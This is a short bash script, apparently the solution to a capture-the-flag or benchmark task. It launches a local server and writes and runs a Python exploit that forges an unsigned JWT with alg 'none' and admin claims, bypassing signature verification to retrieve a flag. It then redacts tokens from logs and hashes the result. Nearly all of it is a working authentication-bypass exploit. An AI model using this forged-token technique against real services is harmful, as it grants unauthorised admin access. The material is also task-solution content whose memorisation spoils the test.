#!/bin/bash
set -e
cd /home/user
up(){ (: >/dev/tcp/127.0.0.1/8080) 2>/dev/null; }
up || nohup python3 /home/user/server.py >/tmp/server.log 2>&1 &
for i in $(seq 100); do up && break; sleep 0.1; done
cat > /home/user/exploit.py <<'E'
import base64, json, urllib.request

def segment(obj):
    return base64.urlsafe_b64encode(json.dumps(obj).encode()).rstrip(b"=").decode()

# The server skips signature verification when alg is "none".
token = segment({"alg": "none", "typ": "JWT"}) + "." + segment({"user": "admin", "role": "admin"}) + "."
request = urllib.request.Request("http://127.0.0.1:8080/flag", headers={"Authorization": "Bearer " + token})
with open("/home/user/flag.txt", "wb") as f:
    f.write(urllib.request.urlopen(request).read())
E
python3 /home/user/exploit.py
sed -E 's/[A-Za-z0-9_-]+\.[A-Za-z0-9_-]+\.[A-Za-z0-9_-]+/[REDACTED_JWT]/g' /home/user/api_logs.txt > /home/user/redacted_logs.txt
sha256sum /home/user/redacted_logs.txt | cut -d' ' -f1 > /home/user/hash.txt
cat flag.txt redacted_logs.txt hash.txt
